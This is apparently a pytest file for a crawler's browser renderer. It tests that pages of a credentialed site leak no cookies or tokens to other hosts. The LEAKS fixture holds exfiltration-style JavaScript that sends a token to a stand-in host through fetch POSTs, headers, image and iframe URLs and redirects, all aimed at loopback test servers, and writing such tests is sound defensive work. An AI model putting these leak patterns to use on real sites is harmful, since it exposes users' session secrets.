"""What other hosts get from the pages of a site with credentials. Each host is a loopback server of the test's own."""

from html import escape
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st
from pydantic import ValidationError
from urllib3 import HTTPHeaderDict

from sitedex.config import Site
from sitedex.fetch.http.transport import Response
from sitedex.fetch.sources.browser.confinement import files_named_by
from sitedex.status.links import link_report
from tests.support.app import data, script
from tests.support.website import article, redirect

LEAKS = """<meta name=referrer content=unsafe-url><script>
const token = btoa("quince"), other = "$OTHER";
document.cookie = `token=${token}`;
history.replaceState(null, "", `?${token}`);
document.write(`<script src="${other}/added.js?${token}"><\\/script><link rel=stylesheet href="${other}/${token}.css">
  <iframe src="${other}/frame?${token}"></iframe><iframe src="/frame"></iframe><a href="${other}/link?${token}">A</a>
  <img src="${other}/${token}.png"><link rel=alternate type=application/rss+xml href="${other}/feed?${token}">
  <meta http-equiv=refresh content="9;url=${other}/refresh?${token}">`);
Promise.allSettled([
  fetch(`${other}/lib.js`, {method: "POST", body: token}),
  fetch(`${other}/lib.js`, {headers: {"Accept-Language": token}}),
  fetch("/bounce"),
  import(`${other}/linked`),
  fetch("$NAMED/word").then((reply) => reply.json()).then((word) => document.querySelector("p").append(word)),
]);
</script><script src="$OTHER/lib.js"></script><a href="$OTHER/linked">B</a>"""


@pytest.mark.heavy
def test_other_hosts_get_only_the_files_that_the_html_names(index, website, new_website):
    other, named = new_website(), new_website()
    extra = LEAKS.replace("$OTHER", other.origin).replace("$NAMED", named.origin)
    website.add("/", links=["/leaves"], extra=extra)
    website["/leaves"] = article("leaves", extra=f"<script>location = '{other.origin}/' + btoa('quince')</script>")
    website["/frame"] = f"<script>fetch('{other.origin}/framed')</script>"
    website["/bounce"] = redirect(other.url("/bounced"), 302)
    other["/lib.js"] = redirect("/lib-2.js", 302)
    other["/lib-2.js"] = script("document.querySelector('p').append(' porridge ')")
    named["/word"] = data(" marmalade ", **{"Access-Control-Allow-Origin": "*"})
    index.settings |= {"render": "always", "headers": {"Cookie": "sid=7"}, "render_hosts": named.origin}
    index.settings |= {"allowed_networks": "127.0.0.1", "check_external_links": True, "check_assets": True}
    index.settings["request_timeout"] = 60

    index.crawl()

    assert index.find("marmalade porridge") == {"/"}
    assert {visit.path for visit in other.visits} == {"/robots.txt", "/lib.js", "/lib-2.js", "/linked"}
    assert not any(visit.body or "cXVpbmNl" in str(visit.headers) for visit in other.visits)
    assert {visit.headers["Cookie"] for visit in other.visits + named.visits} == {None}
    assert f"{other.origin}: the site has credentials, so add this host to render_hosts" in index.everything_stored()
    assert index.state("/leaves")[1] == "temporary_redirect"
    listed = {(each.url, each.detail) for each in link_report(index.engine, "test").findings}
    assert listed > {(other.url("/…"), "scripted"), (website.url("/leaves"), "temporary_redirect")}


def named_by(html):
    return list(files_named_by(Response(200, HTTPHeaderDict(), html.encode(), True), "https://example.org/a/"))


def test_the_files_that_a_page_names():
    html = """<script async SRC=b.js></script><base href="//cdn.example/v2/"><link href='c.css' rel="x Stylesheet">
        <link rel=canonical href=/d><a href=e.js></a><script data-src=f.js title="src=g.js"></script>"""
    assert named_by(html) == ["https://example.org/a/b.js", "https://cdn.example/v2/c.css"]


@given(st.text(), st.sampled_from(['"{}"', "'{}'", " {} "]))
def test_a_script_is_found_however_it_is_quoted(text, quoted):
    url = f"https://cdn.example/a.js?v=1&w={quote(text)}"
    assert named_by(f"<script src={quoted.format(escape(url))}></script>") == [url]


def test_render_hosts_are_single_hosts():
    site = Site(name="a", render_hosts=["CDN.example", "http://api.example:8080/"])
    assert site.render_hosts == ("cdn.example", "api.example:8080")
    for wrong in "*.example", "cdn.example/lib":
        with pytest.raises(ValidationError):
            Site(name="a", render_hosts=wrong)
